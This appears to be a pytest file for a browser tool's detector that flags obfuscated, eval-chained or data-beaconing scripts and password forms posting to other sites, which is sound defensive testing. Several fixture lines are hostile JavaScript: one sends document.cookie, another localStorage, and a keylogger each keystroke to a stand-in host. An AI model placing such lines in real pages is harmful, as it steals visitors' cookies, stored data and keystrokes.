"""Script and password-form analysis. The scripts are only ever read, never run."""

import pytest
from busy38_browser.config.settings import TootsSettings
from busy38_browser.toots import Toots

PAGE = "https://www.shop.example/account"


def categories(*scripts, actions=(), page=PAGE):
    toots = Toots(TootsSettings())
    findings = toots.analyse_scripts(scripts, page_url=page, password_form_actions=actions)
    return [finding.category for finding in findings]


@pytest.mark.parametrize(
    ("script", "category"),
    [
        ("eval(atob('YWxlcnQoMSk='))", "eval_chain"),
        ("new Function( unescape(code) )()", "eval_chain"),
        ("eval(function(p,a,c,k,e,d){return p})", "obfuscation"),
        ("var _0x1a2b=['a'],_0x3c4d=_0x1a2b[0];_0x5e6f(_0x3c4d);", "obfuscation"),
        (r"window['\x64\x6f\x63\x75\x6d\x65\x6e\x74']", "obfuscation"),
        ("new Image().src = '//example.test/?c=' + document.cookie", "beacon"),
        ("navigator.sendBeacon(url, JSON.stringify(localStorage))", "beacon"),
        ("addEventListener('keydown', e => fetch('//example.test/?k=' + e.key))", "beacon"),
    ],
)
def test_tricks_are_reported(script, category):
    assert categories("var honest = 1", script) == [category]


def test_everyday_scripts_are_not():
    assert not categories(
        "var root = Function('return this')(); setTimeout(function () { draw() }, 10)",
        "document.cookie = 'theme=dark'; fetch('/api'); image.src = url",
        "var claims = JSON.parse(atob(token.split('.')[1]))",
    )


@pytest.mark.parametrize(
    ("action", "reported"),
    [
        ("", False),
        ("/login", False),
        ("https://login.shop.example/", False),
        ("https://other.example/", True),
        ("//shop.example.other.test/", True),
        ("\\\\other.example/", True),
        ("http://www.shop.example/", True),
        ("mailto:someone@example.test", True),
    ],
)
def test_password_forms(action, reported):
    assert categories(actions=[action]) == ["credential_form"] * reported


def test_a_country_suffix_is_not_a_site():
    assert categories(actions=["https://other.example.uk/"], page="https://shop.example.uk/") == []
    assert categories(actions=["https://other.co.zz/"], page="https://shop.co.zz/")
